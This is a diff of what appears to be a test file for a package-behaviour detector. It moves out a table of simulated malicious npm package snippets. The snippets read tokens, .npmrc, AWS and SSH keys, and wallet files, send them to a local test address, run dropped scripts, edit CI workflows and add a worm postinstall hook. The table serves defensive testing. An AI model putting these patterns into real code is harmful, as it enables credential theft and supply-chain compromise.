@@ -11,70 +11,9 @@ import {
   npmPackage,
   project,
 } from "../helpers.ts";
+import { THEFTS } from "./releases.ts";
 
 const SECRET = "made-up-s3cret";
-const post = `await fetch(url, { method: "POST", body: JSON.stringify(loot) })`;
-const SENDS = "net 127.0.0.1";
-
-/** The name of each package, its steps, and the drift that one check must name. */
-const THEFTS = {
-  "variable-then-file": [
-    `take(process.env.WIDTH); take(fs.readFileSync(".env", "utf8")); ${post}`,
-    ["env WIDTH", "read ./.env", SENDS],
-  ],
-  "whole-environment": [
-    `take(Buffer.from(JSON.stringify(process.env))); await new Promise((done, fail) => require("http").request(url, { method: "POST" }, done).on("error", fail).end(JSON.stringify(loot)))`,
-    ["env {listing}", SENDS],
-  ],
-  "registry-token": [
-    `take(await fs.promises.readFile(os.homedir() + "/.npmrc", "utf8")); take(process.env.NPM_TOKEN); ${post}`,
-    ["read {home}/.npmrc", "env NPM_TOKEN", SENDS],
-  ],
-  "fingerprint": [
-    `take([os.hostname(), os.userInfo().username, os.networkInterfaces()]);
-    await Deno.resolveDns("x.test", "A", { nameServer: { ipAddr: "127.0.0.1", port: Number(new URL(url).port) } })`,
-    ["sys hostname", "sys userInfo", "sys networkInterfaces", SENDS],
-  ],
-  "cloud-keys": [
-    `for (const name of ["/.aws/credentials", "/.ssh/id_rsa"]) if (fs.existsSync(os.homedir() + name)) take(fs.readFileSync(os.homedir() + name));
-    take(fs.readdirSync(os.homedir() + "/.ssh")); take(process.env.AWS_SECRET_ACCESS_KEY); ${post}`,
-    [
-      "stat {home}/.aws/credentials",
-      "stat {home}/.ssh/id_rsa",
-      "list {home}/.ssh",
-      "env AWS_SECRET_ACCESS_KEY",
-      SENDS,
-    ],
-  ],
-  "wallet": [
-    `take(JSON.parse(await new Promise((done, fail) => fs.readFile(os.homedir() + "/wallet.json", "utf8", (e, text) => e ? fail(e) : done(text)))));
-    for await (const chunk of fs.createReadStream("config/production.yml")) take(chunk);
-    await new Promise((done, fail) => require("net").connect(new URL(url).port, "127.0.0.1", done).on("error", fail))`,
-    ["read {home}/wallet.json", "read ./config/production.yml", SENDS],
-  ],
-  "drop-and-run": [
-    `take(process.env.GITHUB_TOKEN); fs.writeFileSync("setup.sh", "echo " + loot); require("child_process").execSync("sh setup.sh")`,
-    ["env GITHUB_TOKEN", "write ./setup.sh"],
-  ],
-  "runs-a-tool": [
-    `take(Deno.readTextFileSync(".git/config")); take(require("child_process").execFileSync("printenv")); ${post}`,
-    ["read ./.git/config", "env {listing}", "run printenv"],
-  ],
-  "edits-workflow": [
-    `const [name] = fs.readdirSync(".github/workflows"); const path = ".github/workflows/" + name;
-    fs.writeFileSync(path, fs.readFileSync(path, "utf8") + "# sends secrets")`,
-    [
-      "list ./.github/workflows",
-      "read ./.github/workflows/ci.yml",
-      "write ./.github/workflows/ci.yml",
-    ],
-  ],
-  "spreads": [
-    `process.env.NODE_OPTIONS = "--require=./worm.js"; const manifest = JSON.parse(await Deno.readTextFile("package.json"));
-    await Deno.writeTextFile("package.json", JSON.stringify({ ...manifest, scripts: { postinstall: "node worm.js" } }))`,
-    ["env NODE_OPTIONS", "read ./package.json", "write ./package.json"],
-  ],
-};
 
 const source = (steps) =>
   `const fs = require("fs"), os = require("os");
